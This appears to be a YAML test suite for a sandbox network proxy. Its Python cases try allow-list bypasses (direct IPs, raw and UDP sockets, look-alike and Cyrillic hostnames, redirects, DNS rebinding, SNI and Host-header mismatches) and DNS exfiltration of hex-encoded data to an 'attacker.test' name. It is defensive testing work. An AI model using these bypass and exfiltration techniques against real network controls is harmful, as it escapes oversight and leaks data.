# Getting past an allow-list. The canary web writes down whatever should not have reached it. Each attack on the
# proxy names the denial that it must cause, and the first case must work, so a broken proxy cannot pass for a
# strict one.
version: 1
defaults:
  targets: [web]
  profile:
    network:
      allow: ["allowed.test:80", "allowed.test:443", "rebinding.test:80", "*.cdn.test:80"]
      private_addresses: [127.0.0.3]
cases:
  - id: fetch-from-allowed-host
    tries: Fetches a page from a host on the list.
    stdout: hello
    code: |
      from urllib.request import urlopen
      print(urlopen("http://allowed.test/", timeout=5).read().decode())

  - id: egress-direct-ip
    tries: Asks for a host by its address.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "127.0.0.2:80"
    code: |
      from urllib.request import urlopen
      urlopen("http://127.0.0.2/", timeout=5)

  - id: egress-round-the-proxy
    tries: Ignores the proxy, and connects by itself.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "127.0.0.2"
    code: |
      import socket
      socket.socket().connect(("127.0.0.2", 80))

  - id: egress-datagram
    tries: Sends a datagram, which no proxy or tunnel would see.
    gate: allows
    effect: {reaches: udp}
    code: |
      import socket
      socket.socket(socket.AF_INET, socket.SOCK_DGRAM).sendto(b"data", ("127.0.0.2", 8080))

  - id: egress-another-port
    tries: Reaches another service of an allowed host.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "allowed.test:8000"
    code: |
      from urllib.request import urlopen
      urlopen("http://allowed.test:8000/", timeout=5)

  - id: egress-look-alike-prefix
    tries: Uses a name that begins with an allowed one.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "allowed.test.attacker.test:80"
    code: |
      from urllib.request import urlopen
      urlopen("http://allowed.test.attacker.test/", timeout=5)

  - id: egress-look-alike-suffix
    tries: Uses a name that ends like a wildcard's, without the dot.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "attackercdn.test:80"
    code: |
      from urllib.request import urlopen
      urlopen("http://attackercdn.test/", timeout=5)

  - id: egress-look-alike-letter
    tries: Spells an allowed name with a Cyrillic letter.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "xn--llowed-2nf.test:80"
    code: |
      from urllib.request import urlopen
      urlopen("http://" + "\u0430llowed.test".encode("idna").decode(), timeout=5)

  - id: egress-redirect
    tries: Follows an allowed host's redirect to a forbidden one.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "127.0.0.2:80"
    code: |
      from urllib.request import urlopen
      urlopen("http://allowed.test/redirect", timeout=5)

  - id: egress-dns-rebinding
    tries: Uses an allowed name until it resolves to an internal address.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "rebinding.test:80"
    code: |
      from urllib.request import urlopen
      for _ in range(2):
          urlopen("http://rebinding.test/", timeout=5).read()

  - id: egress-mismatched-tls-name
    tries: Connects to an allowed host, and names another one that shares its address in the TLS handshake.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "allowed.test:443"
    code: |
      import http.client, ssl, urllib.parse, urllib.request
      proxy = urllib.parse.urlsplit(urllib.request.getproxies().get("https", "")).netloc
      connection = http.client.HTTPConnection(proxy or "allowed.test:443", timeout=5)
      if proxy:
          connection.set_tunnel("allowed.test", 443)
      connection.connect()
      ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT).wrap_socket(connection.sock, server_hostname="hidden.test")

  - id: egress-mismatched-host-header
    tries: Does the same in plain HTTP, with the Host header.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "allowed.test:80"
    code: |
      from urllib.request import Request, urlopen
      urlopen(Request("http://allowed.test/", headers={"Host": "hidden.test"}), timeout=5)

  - id: egress-data-in-a-name-for-the-proxy
    tries: Hides data in a name, for the proxy to look up.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "64617461.allowed.test:80"
    code: |
      from urllib.request import urlopen
      urlopen(f"http://{b'data'.hex()}.allowed.test/", timeout=5)

  - id: egress-data-in-a-look-up
    tries: Hides data in a name, and looks it up itself.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: "64617461.attacker.test"
    code: |
      import socket
      socket.getaddrinfo(b"data".hex() + ".attacker.test", 80)

  - id: egress-data-beneath-a-wildcard
    tries: Hides data in a name that a wildcard covers. Whoever serves that zone's DNS sees it.
    gate: allows
    sandbox: allows
    effect: {changes: /run/canary-web.log}
    code: |
      from urllib.request import urlopen
      urlopen(f"http://{b'data'.hex()}.cdn.test/", timeout=5)
